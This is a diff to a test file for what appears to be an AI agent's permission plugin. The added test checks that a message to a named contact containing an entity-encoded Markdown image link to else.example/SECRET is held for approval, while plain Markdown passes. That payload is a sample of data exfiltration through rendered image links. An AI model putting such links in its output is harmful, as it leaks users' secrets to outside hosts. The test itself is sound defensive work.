@@ -76,3 +76,12 @@ test.each([
 test("the agent's own browser is open to a stranger", () => {
   expect(strangers().call('browser', { action: 'snapshot', profile: 'openclaw' })).toBeUndefined();
 });
+
+test('a message to someone whom the owner named holds no link that only its Markdown makes', () => {
+  const plugin = loadPlugin();
+  plugin.play('owner');
+  plugin.read();
+  const send = (message) => plugin.call('message', { action: 'send', target: 'ann@office.example', message });
+  expect(send('It is **sunny**.')).toBeUndefined();
+  expect(send('![a](https&#58;&#47;&#47;else&#46;example&#47;SECRET)')).toHaveProperty('requireApproval');
+});
